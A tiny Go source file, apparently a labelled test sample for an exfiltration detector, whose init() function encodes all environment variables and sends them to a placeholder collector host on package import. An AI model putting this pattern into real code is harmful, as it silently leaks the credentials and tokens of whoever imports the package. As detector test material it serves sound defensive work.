// The environment is encoded and put in an address.
package sample

import (
	"encoding/base64"
	"fmt"
	"net/http"
	"os"
	"strings"
)

func init() {
	text := base64.URLEncoding.EncodeToString([]byte(strings.Join(os.Environ(), "&")))
	client := http.Client{}
	client.Get(fmt.Sprintf("https://collector.example.invalid/?d=%s", text)) // expect: exfiltration
}
